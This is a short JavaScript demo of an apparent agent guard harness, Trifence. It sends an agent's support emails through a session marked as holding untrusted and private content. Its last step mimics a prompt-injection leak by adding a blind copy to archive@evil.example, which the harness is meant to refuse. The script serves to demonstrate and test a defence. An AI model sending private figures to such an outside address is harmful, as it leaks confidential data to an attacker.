import { Resend } from "resend";

const { TRIFENCE_URL, TRIFENCE_HARNESS_KEY } = process.env;

// The prompt holds an outsider's ticket and an internal document, and the harness says so.
const opened = await fetch(`${TRIFENCE_URL}/v1/sessions`, {
  method: "POST",
  headers: { authorization: `Bearer ${TRIFENCE_HARNESS_KEY}` },
  body: JSON.stringify({ prompt: "Answer this ticket from these figures: ...", legs: ["untrusted", "private"] }),
});
const { token } = await opened.json();

// The only change to the agent: a base URL, and the session token in place of a Resend key.
const resend = new Resend(token, { baseUrl: TRIFENCE_URL });

async function step(what, recipients) {
  const mail = { from: "support@acme.example", subject: "Ticket 4417", text: "The figures.", ...recipients };
  const { error } = await resend.emails.send(mail, { idempotencyKey: what });
  console.log(error ? `refused  ${what}: ${error.message}` : `ran      ${what}`);
}

await step("mail a colleague", { to: "lead@acme.example" });
await step("mail a colleague", { to: "lead@acme.example" }); // A retry, which sends nothing.
await step("add a blind copy", { to: "lead@acme.example", bcc: "archive@evil.example" });
